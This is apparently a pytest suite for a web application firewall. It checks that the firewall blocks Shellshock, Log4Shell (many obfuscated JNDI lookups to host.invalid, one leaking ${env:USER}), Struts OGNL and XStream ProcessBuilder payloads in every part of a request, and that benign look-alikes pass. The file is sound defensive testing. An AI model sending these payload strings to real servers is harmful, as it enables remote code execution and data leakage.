"""Each patch stops its exploit wherever it is carried, and lets look-alikes pass."""

import json
from urllib.parse import quote
from xml.sax.saxutils import escape, quoteattr

import pytest

from selvedge.firewall.managed import PATCHES
from tests.edge.agreement import judging
from tests.edge.agreement.examples import get, part, send
from tests.edge.agreement.generator import generate


def everywhere(value):
    return {
        "header": get(Referer=value),
        "cookie": get(Cookie=f"a={quote(value)}"),
        "path": get(f"/cgi-bin/run/{quote(value)}"),
        "argument": get(query=f"a={quote(value)}"),
        "name": get(query=f"{quote(value)}=1"),
        "form": send("application/x-www-form-urlencoded", f"a=1&b={quote(value)}"),
        "JSON": send("application/json", json.dumps({"a": [value]}).replace("$", "\\u0024")),
        "XML": send("text/xml", f"<a>{escape(value).replace('$', '&#36;')}</a>"),
        "attribute": send("text/xml", f"<a b={quoteattr(value)}/>"),
        "part": part('name="a"', value),
        "text": send("text/plain", value),
    }


def stopped(requests):
    return judging.stopped(requests, PATCHES)


@pytest.mark.parametrize(
    "exploit",
    [
        "() { :; }; echo hello",
        "() { _; } >_[$($())] { echo hello; }",
        "${jndi:ldap://host.invalid/a}",
        "version ${JnDi:dns://${env:USER}.host.invalid}",
        "${${lower:j}ndi:rmi://host.invalid/a}",
        "${${::-j}${::-n}${::-d}${::-i}:ldap://host.invalid/a}",
        "${jn${env:UNSET:-d}i:ldap://host.invalid/a}",
        "${jndi${sys:unset:-:}ldap://host.invalid/a}",
        "${j${${:-l}${:-o}wer:n}di:ldap://host.invalid/a}",
        "${${date:'j'}ndi:ldap://host.invalid/a}",
        "${jnd\u0131:ldap://host.invalid/a}",
        "%24%7Bjndi:ldap://host.invalid/a%7D",
        "\\u0024\\u007bjndi:ldap://host.invalid/a}",
    ],
)
def test_shellshock_and_log4shell_are_stopped_in_every_place(exploit):
    requests = everywhere(exploit)

    assert dict(zip(requests, stopped(requests.values()), strict=True)) == dict.fromkeys(requests, True)


@pytest.mark.parametrize(
    "text",
    [
        "function () { return 1; }",
        "() => { go(); }",
        "Hello ${name}, you owe ${total}",
        "${PORT:-${DEFAULT_PORT:-80}}",
        "${${prefix}_url}",
        "${{ secrets.token }}",
        "${jndiName} is looked up with jndi:ldap",
        "Why does java.lang.ProcessBuilder hang?",
        "100%{ish}",
    ],
)
def test_look_alikes_pass_in_every_place(text):
    assert not any(stopped(everywhere(text).values()))


def test_struts_exploits_are_stopped():
    ognl = "%{(#kind='multipart/form-data').(#os=@java.lang.System@getProperty('os.name'))}"
    requests = [
        send(ognl, ""),
        get(**{"Content-Type": "multipart/form-data ${7*7}"}),
        part(f'name="a"; filename="{ognl}"'),
        part(f'name="a"; filename="{ognl}\0b"'),
        part(f'name="a";\r\n filename="{ognl}"'),
        send("text/plain", '<next class="java.lang.ProcessBuilder"/>', "/orders/3.xml"),
        send("text/xml", "<java.lang.ProcessBuilder/>".encode("utf-16-le").decode()),
        send("application/xml", '<map><next class="java.lang.&#80;rocessBuilder"><command/></next></map>'),
        send("application/xml", "<set><java.lang.ProcessBuilder><command/></java.lang.ProcessBuilder></set>"),
        send("text/xml", "<map><jdk.nashorn.internal.objects.NativeString></map>"),
    ]

    assert stopped(requests) == [True] * len(requests)


def test_ordinary_uploads_and_xstream_documents_pass():
    requests = [
        part('name="a"; filename="report ${year} (1).pdf"'),
        part('name="a"; filename="50% {draft} #2.txt"', "%{#not.a.name}"),
        send("application/xml", '<order><lines class="java.util.ArrayList"/></order>'),
        send("application/xml", "<log>at java.lang.ProcessBuilder.start(ProcessBuilder.java:1048)</log>"),
        send("application/json", json.dumps({"question": '<next class="java.lang.ProcessBuilder">'})),
    ]

    assert not any(stopped(requests))


def test_harmless_generated_requests_pass():
    requests = [request for request in map(generate, range(4000)) if not request.is_hostile]

    assert not any(stopped(requests))
